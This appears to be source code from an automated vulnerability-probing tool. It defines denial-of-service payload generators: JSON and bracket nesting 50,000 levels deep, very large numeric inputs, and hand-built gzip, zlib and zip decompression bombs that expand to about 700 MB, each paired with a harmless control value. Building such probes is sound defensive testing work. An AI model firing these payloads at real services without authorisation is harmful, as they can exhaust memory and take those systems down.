import { constants, deflateRawSync } from "node:zlib";
import { flattenShape } from "../arguments.ts";
import { type Family, type Payload, when } from "../family.ts";
import { inferInputType, isAmount } from "../input-type.ts";
import { lastWord } from "../shape.ts";

const MB = 1024 * 1024;
/** Well over a probe's memory limit. Packed and in base64, it still fits the usual limit of 1 MB on a request's body. */
const BOMB_MB = 700;
const DEPTH = 50_000;

export const nesting: Family = {
  name: "nesting",
  sinks: /\S/,
  inputTypes: ["text", "record", "mapping", "list"],
  payloads({ isRecursive, isPython, source, shapes }, slot) {
    // Merges and renderers are skipped: nearly all of them recurse without a limit, by design.
    if (!isRecursive || slot.decoded || /merge|setattr|__proto__|<\//i.test(source)) return [];
    const isJson = shapes.flatMap(flattenShape).some(({ decoded }) => decoded?.by === "json" && decoded.inner === slot);
    if (!isJson && inferInputType(slot) !== "text") return [];
    // Python's JSON parser would overflow before the code's own depth limit is reached.
    if (isJson && isPython && /depth|level/i.test(source)) return [];
    const nested = (id: string, open: string, close: string, core = "1"): Payload => ({
      id,
      value: { $nest: [open, core, close, DEPTH] },
      harmless: `${open}${core}${close}`,
      isDocument: true,
    });
    // The code recurses only through the fields that it names, so the nesting must use those.
    const branches = [...slot.fields].filter(([, field]) => inferInputType(field) !== "text" || field.uses.size > 0);
    const trees = branches.map(([name, field]) =>
      inferInputType(field) === "list"
        ? nested(name, `{${JSON.stringify(name)}:[`, "]}", "{}")
        : nested(name, `{${JSON.stringify(name)}:`, "}", "{}"),
    );
    return [
      ...trees.slice(0, 4),
      ...when(!isJson && /['"]\{['"]/.test(source), nested("braces", "{", "}")),
      ...when(/['"]\(['"]/.test(source), nested("brackets", "(", ")")),
      ...when(/json|['"]\[['"]/i.test(source), nested("lists", "[", "]")),
      ...when(/json/i.test(source), nested("objects", '{"a":', "}")),
    ];
  },
};

/** A caller may ask a function for any amount of work. An outsider may not. */
export const amount: Family = {
  name: "amount",
  sinks:
    /\brange\(|\bArray\b|\.(?:repeat|pad(?:Start|End)|[lr]just|zfill)\(|\balloc|random|token_|bytearray|\bfor ?\(|\bwhile\b| \*\*? /,
  inputTypes: ["text", "number"],
  payloads({ isRequest }, slot) {
    const isNumber = inferInputType(slot) === "number" || slot.traits.has("digits") || isAmount(slot);
    if (!isRequest || !isNumber || lastWord(slot) === "id") return [];
    // The larger amount is refused outright by some runtimes, and the smaller may fit in memory.
    return [
      { id: "huge", value: 2_000_000_000, harmless: 2 },
      { id: "large", value: 400_000_000, harmless: 2 },
    ];
  },
};

export const bomb: Family = {
  name: "bomb",
  sinks: /decompress|gunzip|inflate|GzipFile|gzip\.open|unzipSync|ZipFile|AdmZip/i,
  payloads({ source, shapes }, slot) {
    const documents = shapes
      .flatMap(flattenShape)
      .flatMap(({ decoded }) => (decoded?.by === "json" ? decoded.inner : []));
    // A field of a JSON document is text, so it holds a bomb only under another encoding.
    const isField = documents.flatMap(flattenShape).some(({ fields }) => [...fields.values()].includes(slot));
    if (slot.decoded || isField) return [];
    const isZip = /ZipFile|AdmZip/.test(source.replaceAll("GzipFile", ""));
    // Unpacking to disk is taken to be unbounded by design, unless the code mentions a size or limit.
    const isBounded = /size|limit|bomb|max/i.test(source) || !/extract|write|copyfileobj/.test(source);
    const isGzip = /gzip|gunzip|unzipSync|MAX_WBITS|\b31\b/i.test(source);
    const document = (id: string, value: unknown, harmless: unknown) => ({ id, value, harmless, isDocument: true });
    if (isZip) return when(isBounded, document("zip", zipBomb(), { $zip: { "a.txt": "{}" } }));
    if (isGzip) {
      const value = { $concat: [hex("1f8b0800000000000003"), deflatedZeros(), hex("0000000000000030")] };
      return [{ ...document("gzip", value, { $gzip: "{}" }), encodedAs: "gzip" }];
    }
    const value = { $concat: [hex("789c"), deflatedZeros(), hex("00000001")] };
    return when(/zlib|inflate/.test(source), { ...document("zlib", value, { $zlib: "{}" }), encodedAs: "zlib" });
  },
};

/** A deflate stream that repeats one block. The checksums around it are wrong, which is noticed only at the end. */
function deflatedZeros(): unknown {
  return { $concat: [{ $repeat: [{ $b64: deflatedMegabyte().toString("base64") }, BOMB_MB] }, hex("0300")] };
}

function deflatedMegabyte(): Buffer {
  return deflateRawSync(Buffer.alloc(MB), { finishFlush: constants.Z_FULL_FLUSH });
}

function zipBomb(): unknown {
  const long = (value: number) => Buffer.from(Uint32Array.of(value).buffer).toString("hex");
  const packed = deflatedMegabyte().length * BOMB_MB + 2;
  const name = Buffer.from("a.txt").toString("hex");
  // Version 2.0, deflated, dated 1980; then checksum, sizes and the name's length.
  const entry = `14000000080000002100${long(0)}${long(packed)}${long(BOMB_MB * MB)}05000000`;
  const [local, central] = [`504b0304${entry}${name}`, `504b01021400${entry}${"00".repeat(14)}${name}`];
  const end = `504b05060000000001000100${long(central.length / 2)}${long(local.length / 2 + packed)}0000`;
  return { $concat: [hex(local), deflatedZeros(), hex(central + end)] };
}

function hex(digits: string): unknown {
  return { $b64: Buffer.from(digits, "hex").toString("base64") };
}
